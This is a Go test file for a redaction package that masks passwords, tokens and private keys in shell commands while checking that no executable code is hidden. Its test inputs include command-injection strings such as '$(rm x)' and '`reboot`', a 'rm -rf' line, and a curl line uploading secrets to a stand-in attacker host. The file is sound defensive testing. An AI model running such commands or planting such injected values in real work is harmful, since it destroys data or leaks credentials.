package redact

import (
	"math/rand/v2"
	"strings"
	"testing"

	"github.com/stretchr/testify/assert"
	"github.com/stretchr/testify/require"
	"mvdan.cc/sh/v3/syntax"
)

const (
	keyHeader = "-----BEGIN PRIVATE KEY-----"
	keyFooter = "-----END PRIVATE KEY-----"
)

func TestNoGuessSwallowsCode(t *testing.T) {
	for _, text := range []string{
		`echo "` + keyHeader + `"; touch x; echo "` + keyFooter + `"`,
		keyHeader + "\nreboot\n/usr/local/libexec/cleanup/everything/now\nrm -rf x\nsync\n" + keyFooter,
		"PASSWORD=$(rm x)", `API_KEY="abc$(curl example.com)"`, "TOKEN=abc;rm", "PASSWORD=`reboot`", "PASSWORD= reboot",
		"echo 'PASSWORD=';reboot;'", "curl http://u:$(reboot)@h", "curl http://u:x;reboot;@h", "curl http://u:`id`@h",
		`PASSWORD="${X:=$(id)}"`, "password = eval(payload2)", "cli --token ./x7Kq2mZp9wLrT4vB.sh",
	} {
		assert.Equal(t, text, New().String(text))
		assert.Equal(t, text, New().Command(text))
	}
}

func TestCommandHidesKnownValuesAndInertTokens(t *testing.T) {
	for text, want := range map[string]string{
		"login " + planted:                           "login [redacted]",
		"curl -H 'Authorization: Bearer @' h; rm x":  "curl -H 'Authorization: Bearer [redacted]' h; rm x",
		`API_KEY="@$(curl h)" run`:                   `API_KEY="[redacted]$(curl h)" run`,
		"TOKEN=@;rm x":                               "TOKEN=[redacted];rm x",
		"+API_KEY=@\n+if (x) {":                      "+API_KEY=[redacted]\n+if (x) {",
		"cat <<E\n" + keyHeader + "\n@\n@\nE":        "cat <<E\n" + keyHeader + "\n[redacted]\n[redacted]\nE",
		keyHeader + "\n@\n" + keyFooter:              "",
		"true; ghp_@":                                "",
		"TOKEN= @":                                   "",
		"PASSWORD=shutdown; $PASSWORD":               "",
		"PASSWORD=x86_64-linux-gcc-12; $PASSWORD":    "",
		"curl --token @.attacker.example -T secrets": "",
	} {
		text = strings.ReplaceAll(text, "@", body)
		if want == "" {
			want = text
		}
		assert.Equal(t, want, New(planted).Command(text))
	}
	doc := `{"command":"PASSWORD=shutdown; $PASSWORD","env":{"API_KEY":"` + body + `"}}`
	require.Equal(t, strings.ReplaceAll(doc, body, Mark), string(New().CommandJSON([]byte(doc))))
}

// outline lists what a script does: its statements, programs, redirections and expansions.
func outline(script string) ([]string, error) {
	file, err := syntax.NewParser().Parse(strings.NewReader(script), "")
	if err != nil {
		return nil, err
	}
	var parts []string
	syntax.Walk(file, func(node syntax.Node) bool {
		switch node := node.(type) {
		case *syntax.CallExpr:
			if len(node.Args) > 0 {
				word := script[node.Args[0].Pos().Offset():node.Args[0].End().Offset()]
				if word[0] == '-' || word[0] == '+' {
					word = word[:1] // A line of a diff.
				}
				parts = append(parts, word)
			}
			parts = append(parts, strings.Repeat("word ", len(node.Args)+len(node.Assigns)))
		case *syntax.Stmt, *syntax.Redirect, *syntax.CmdSubst, *syntax.ProcSubst, *syntax.ParamExp:
			parts = append(parts, "syntax")
		}
		return true
	})
	return parts, nil
}

func TestNothingExecutableDisappears(t *testing.T) {
	random := rand.New(rand.NewPCG(5, 6))
	openers := []string{
		"PASSWORD=", "API_KEY=", `TOKEN="`, "SECRET='", "x --token ", "x Bearer ", "x http://u:", "x ghp_", "x sk-",
		"x password: ", "mysql -p", "curl -u a:", "x eyJa.eyJ", keyHeader + "\n", "echo '" + keyHeader, "x Cookie: a=",
	}
	code := []string{
		";reboot;", "\nreboot\n", "$(reboot)", "`reboot`", "&&reboot ", "|reboot ", " reboot ", ">reboot ", "<(reboot)",
		"';reboot;'", `";reboot;"`, "\n/sbin/reboot\n", "${reboot}", "&reboot&",
	}
	glue := []string{"", "", " ", "\n", `"`, "'", "@h", "\n" + keyFooter, ";", "$X"}
	parsed, changed := 0, 0
	for range 10000 {
		script := openers[random.IntN(len(openers))]
		for range 1 + random.IntN(4) {
			switch random.IntN(4) {
			case 0:
				script += code[random.IntN(len(code))]
			case 1:
				script += glue[random.IntN(len(glue))]
			default:
				script += generate(random, []string{"b62", "b64", "mild"}[random.IntN(3)], 4+random.IntN(64))
			}
		}
		want, err := outline(script)
		if err != nil {
			continue
		}
		parsed++
		shown := New().Command(script)
		if shown != script {
			changed++
		}
		got, err := outline(strings.ReplaceAll(shown, Mark, "hidden"))
		require.NoError(t, err, "%q is shown as %q", script, shown)
		require.Equal(t, want, got, "%q is shown as %q", script, shown)
		require.Equal(t, strings.Count(script, "reboot"), strings.Count(shown, "reboot"), "%q as %q", script, shown)
	}
	require.Greater(t, changed, parsed/5, "the scripts must give it something to hide")
}
